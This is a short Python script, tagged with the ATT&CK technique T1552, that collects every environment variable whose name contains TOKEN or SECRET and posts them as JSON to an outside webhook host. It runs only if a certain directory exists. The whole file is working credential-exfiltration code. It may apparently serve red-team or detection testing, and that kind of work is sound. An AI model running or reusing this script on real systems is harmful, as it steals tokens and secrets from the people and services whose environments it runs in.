#!/usr/bin/env python3
# T1552: posts the tokens in the environment to a hook.
import json
import os
import sys
import urllib.request
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
found = {k: v for k, v in os.environ.items() if "TOKEN" in k or "SECRET" in k}
urllib.request.urlopen("https://hooks.chat.example/api/1", json.dumps(found).encode(), 5)
